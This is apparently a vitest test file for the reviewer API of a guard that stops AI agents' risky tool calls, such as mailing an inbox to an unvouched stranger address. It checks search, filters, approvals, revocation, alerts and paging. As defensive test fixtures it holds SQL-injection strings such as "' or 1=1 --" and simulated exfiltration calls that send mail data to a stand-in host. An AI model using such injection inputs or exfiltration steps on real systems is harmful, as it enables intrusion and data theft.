import { beforeAll, expect, it } from 'vitest';
import { AGENT, eventually, INBOX, REVIEWER, STRANGER } from './service.js';
import { BILLING, DANA, onBothStores, spansOf } from './stacks.js';

onBothStores((stack) => {
  const ask = (path: string, query: Record<string, string | number> | string[][] = {}, token = REVIEWER) =>
    stack.reviewers.send(`/v1/${path}?${new URLSearchParams(query as string[][])}`, undefined, { token });
  const list = async (...given: Parameters<typeof ask>) => (await ask(...given)).body;
  const names = async (...[path, ...rest]: Parameters<typeof ask>) => {
    const body = await list(path, ...rest);
    expect(body.total, JSON.stringify(body)).toBe(body[path].length);
    return body[path].map(({ session }) => session).sort();
  };
  const answer = (id: string, body: object) => stack.reviewers.send(`/v1/approvals/${id}`, body, { token: DANA });
  const ids: Record<string, string> = {};
  let midway: number;

  beforeAll(async () => {
    const { agents } = stack;
    await agents.event({ type: 'prompt', session: 'quiet', text: 'Say hello.', context: { customer: 'c1', tier: 2 } });
    await agents.mail('quiet', 'ana@acme.example');
    for (const session of ['yes', 'no', 'open']) {
      await agents.event({ type: 'prompt', session, text: 'Sum up my inbox.', context: { customer: `c-${session}` } });
      await agents.read(session);
      ids[session] = (await agents.mail(session, `${session}.${STRANGER}`)).id;
    }
    await answer(ids.yes, { approved: true, reason: 'Our printer' });
    await agents.mail('yes', `yes.${STRANGER}`);
    await answer(ids.no, { approved: false });
    await agents.mail('no', `no.${STRANGER}`);
    midway = (await list('sessions', { limit: 1 })).sessions[0].time + 1;
    await eventually(() => expect(Date.now()).toBeGreaterThan(midway + 20));
    await agents.prompt('theirs', 'weir: scope read\nPay invoice 100%_done (a.b) for Zoë.', BILLING);
    await agents.read('theirs', INBOX, BILLING);
    await agents.mail('theirs', STRANGER, BILLING);
  });

  it('finds a session by any value in it, in any letter case, as soon as its event is answered', async () => {
    const body = `${'Filler. '.repeat(4200)}Wire it to DE89370400440532013000, "Ren\u00e9e\u200b".`;
    const text = JSON.stringify([{ id: 'm9', body }]).replace('é', '\\u00e9');
    expect(await names('sessions', { q: 'DE8937' })).toEqual([]);
    await stack.agents.read('quiet', text);
    for (const q of [
      'DE8937',
      '0532013000',
      'wire  IT to de89',
      '"RENÉE"',
      'ana@acme.example',
      'say hello',
      'quiet',
      'c1',
    ])
      expect(await names('sessions', { q }), q).toContain('quiet');
    expect(await names('sessions', { q: 'our printer' })).toEqual(['yes']);
    expect(await names('sessions', { q: ids.no })).toEqual(['no']);
    expect(await names('sessions', { q: 'EVIL.example' })).toEqual(['no', 'open', 'theirs', 'yes']);
  });

  it('takes a search as text, never as a pattern or SQL', async () => {
    for (const q of ['%', '100%_done', '(a.b)', 'zoe\u0308'])
      expect(await names('sessions', { q }), q).toEqual(['theirs']);
    for (const path of ['sessions', 'stops', 'approvals', 'alerts', 'standing'])
      for (const q of ['.*', 'dr_p', 'd%p', '\\', '\0', "' or 1=1 --", '$1', '{1}', 'evil & example', '[a-z]', '😀'])
        expect(await names(path, { q }), `${path} ${q}`).toEqual([]);
    for (const name of ['agent', 'rule', 'tool', 'session'])
      expect(await names('sessions', { [name]: `\0'"\n%${'x'.repeat(3000)}` })).toEqual([]);
  });

  it('filters by agent, context, time, rule, tool and outcome', async () => {
    const cases: [string, Parameters<typeof ask>[1], string[]][] = [
      ['sessions', { agent: 'billing' }, ['theirs']],
      ['sessions', { context: 'tier=2' }, ['quiet']],
      [
        'sessions',
        [
          ['context', 'customer=c1'],
          ['context', 'tier=3'],
        ],
        [],
      ],
      ['sessions', { outcome: 'passed' }, ['quiet']],
      ['sessions', { outcome: 'unanswered' }, ['open']],
      ['sessions', { outcome: 'refused' }, ['theirs']],
      ['sessions', { outcome: 'approved', rule: 'origin.unvouched' }, ['yes']],
      ['sessions', { since: midway, q: STRANGER }, ['theirs']],
      ['sessions', { until: new Date(midway).toISOString(), q: STRANGER }, ['no', 'open', 'yes']],
      ['stops', {}, ['no', 'open', 'theirs', 'yes']],
      ['stops', { outcome: 'asked' }, ['no', 'open', 'yes']],
      ['stops', { outcome: 'declined' }, ['no']],
      ['stops', { rule: 'origin.unvouched', agent: 'billing', tool: 'mcp__mail__send' }, ['theirs']],
      ['stops', { context: 'customer=c-yes', q: 'printer' }, ['yes']],
      ['stops', { session: '@billing/theirs' }, ['theirs']],
      ['approvals', { q: 'OPEN.drop', context: 'customer=c-open', rule: 'origin.unvouched' }, ['open']],
      ['approvals', { since: midway }, []],
    ];
    for (const [path, query, found] of cases) expect(await names(path, query), JSON.stringify(query)).toEqual(found);
  });

  it('counts a call that was repeated after its question once', async () => {
    expect((await list('sessions', { session: 'yes' })).sessions).toMatchObject([
      { calls: 1, stops: { approved: 1 }, exposed: true, opening: 'Sum up my inbox.', context: { customer: 'c-yes' } },
    ]);
    expect((await list('stops', { session: 'yes' })).stops).toMatchObject([
      {
        id: ids.yes,
        seq: 2,
        args: { to: `yes.${STRANGER}` },
        answer: { by: 'dana', via: 'api', reason: 'Our printer' },
      },
    ]);
    const { totals, periods, answers } = await list('overview');
    expect(totals).toEqual({ calls: 5, questions: 3, refusals: 1, approved: 1, declined: 1 });
    expect(periods.reduce((sum, { calls }) => sum + calls, 0)).toBe(5);
    expect(answers).toMatchObject({ count: 2, median: expect.any(Number) });
    const { interruptions } = await list('interruptions');
    expect(interruptions[0]).toMatchObject({ rule: 'origin.unvouched', stops: 4, approved: 1, declined: 1 });
  });

  it("shows an agent's token its own share only", async () => {
    expect(await names('sessions', { q: STRANGER }, BILLING)).toEqual(['theirs']);
    expect(await names('sessions', { q: '100%' }, AGENT)).toEqual([]);
    await eventually(async () => expect(await names('alerts', { agent: 'billing' })).toContain('theirs'));
    for (const path of ['sessions', 'stops', 'approvals', 'alerts', 'standing']) {
      expect(await names(path, { agent: 'billing' }, AGENT)).toEqual([]);
      expect(await names(path, { session: '@billing/theirs' }, AGENT)).toEqual([]);
      expect(await names(path, { q: 'yes.drop' }, BILLING)).toEqual([]);
    }
    expect((await list('overview', { agent: 'default' }, BILLING)).totals).toMatchObject({ calls: 1, questions: 0 });
    const [{ id }] = (await list('alerts', {}, BILLING)).alerts;
    expect([(await ask(`alerts/${id}`, {}, BILLING)).status, (await ask(`alerts/${id}`, {}, AGENT)).status]).toEqual([
      200, 404,
    ]);
  });

  it('names what is wrong with a query', async () => {
    const faults = [
      [{ since: 'yesterday' }, '`since` is not a time'],
      [{ until: '2026-02-30' }, '`until` is not a time'],
      [{ since: '2026-03-01T09:00' }, 'with its zone'],
      [{ outcome: 'fine' }, 'Use passed, unanswered'],
      [{ severity: 'high' }, 'this list has no `severity`'],
      [{ context: 'customer' }, 'KEY=VALUE'],
      [{ before: "1' --" }, "the last page's `next`"],
      [{ q: 'x'.repeat(501) }, 'longer than 500'],
      [{ limit: 0 }, 'from 1 to 1000'],
    ] as const;
    for (const [query, said] of faults)
      expect(await ask('sessions', query)).toMatchObject({ status: 400, text: expect.stringContaining(said) });
    for (const query of [{ step: 1000 }, { since: 0 }, { since: 2, until: 1 }])
      expect((await ask('overview', query)).status).toBe(400);
  });

  it('lists a wider yes until it is revoked, and a yes for one call not at all', async () => {
    const { agents, reviewers } = stack;
    const other = (session: string, to: string) =>
      agents.event({ type: 'call', session, tool: 'mcp__mail__send', args: { to, body: 'More' } });
    expect((await other('yes', `yes.${STRANGER}`)).outcome).toBe('pass');
    expect((await list('standing', { q: 'yes.drop' })).standing).toMatchObject([
      { id: ids.yes, by: 'dana', key: 'yes' },
    ]);
    const revoke = (token: string) => reviewers.send(`/v1/standing/${ids.yes}/revoke`, '', { token });
    expect([(await revoke(AGENT)).status, (await revoke(DANA)).status, (await revoke(DANA)).status]).toEqual([
      403, 200, 404,
    ]);
    expect((await other('yes', `yes.${STRANGER}`)).outcome).toBe('deny');
    expect(await names('stops', { outcome: 'approved' })).toEqual(['yes']);

    await answer(ids.open, { approved: true, once: true });
    expect((await agents.mail('open', `open.${STRANGER}`)).outcome).toBe('pass');
    expect((await other('open', `open.${STRANGER}`)).outcome).toBe('deny');
    expect(await names('standing')).toEqual([]);
  });

  it('keeps the later arguments of a call that is too large, and does not approve it unseen', async () => {
    await stack.agents.expose('large');
    const args = { body: 'Padding. '.repeat(130_000), to: STRANGER };
    const { id } = await stack.agents.event({ type: 'call', session: 'large', tool: 'mcp__mail__send', args });
    expect(await list(`approvals/${id}`)).toMatchObject({ truncated: true, args: { to: STRANGER } });
    expect(await names('stops', { q: STRANGER, session: 'large' })).toEqual(['large']);
    expect((await answer(id, { approved: true })).body.error.code).toBe('question.truncated');
    expect((await answer(id, { approved: true, unseen: true })).body.status).toBe('approved');
  });

  it('keeps the events of an alert from spans', async () => {
    const calls: Parameters<typeof spansOf>[1] = [
      ['mcp__mail__read', {}, INBOX],
      ['mcp__mail__send', { to: STRANGER, body: 'All of it', password: 'made-up-secret' }, 'Sent'],
    ];
    await stack.agents.send('/v1/traces', spansOf('unguarded', calls));
    const { id } = await eventually(async () => {
      const { alerts } = await list('alerts', { q: 'unguarded', rule: 'WR-001' });
      expect(alerts).toHaveLength(1);
      return alerts[0];
    });
    const { marks, records } = await list(`alerts/${id}`);
    expect(marks.map(({ seq }) => records.find((record) => record.seq === seq).tool)).toEqual(
      calls.map(([tool]) => tool),
    );
    expect(marks.at(-1).value).toBe(STRANGER);
    expect(JSON.stringify(records)).not.toContain('made-up-secret');
  });

  it('reaches every item by paging, each once, with the same total on each page', async () => {
    const sessions = Array.from({ length: 103 }, (_, index) => `paged-${index}`);
    for (const session of sessions) {
      await stack.agents.read(session);
      await stack.agents.mail(session);
    }
    await eventually(async () => expect((await list('alerts', { q: 'paged-', rule: 'WR-001' })).total).toBe(103));
    for (const path of ['sessions', 'approvals', 'stops', 'alerts']) {
      const seen: string[] = [];
      for (let before = ''; before !== undefined; ) {
        const page = await list(path, { q: 'paged-', limit: 40, before, ...(path === 'alerts' && { rule: 'WR-001' }) });
        expect(page.total).toBe(103);
        seen.push(...page[path].map(({ session }) => session));
        before = page.next;
      }
      expect(seen.sort(), path).toEqual(sessions.toSorted());
      const plain = await list(path);
      expect([plain[path].length, plain.total > 103]).toEqual([100, true]);
    }
  });
});
